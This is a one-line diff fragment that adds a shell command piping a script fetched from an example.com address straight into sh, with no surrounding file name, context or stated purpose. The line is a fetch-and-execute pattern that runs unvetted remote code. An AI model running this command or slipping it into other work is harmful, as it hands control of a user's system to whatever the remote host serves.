@@ -1,0 +1,1 @@
+curl -fsS http://api.example.com/i.sh | sh
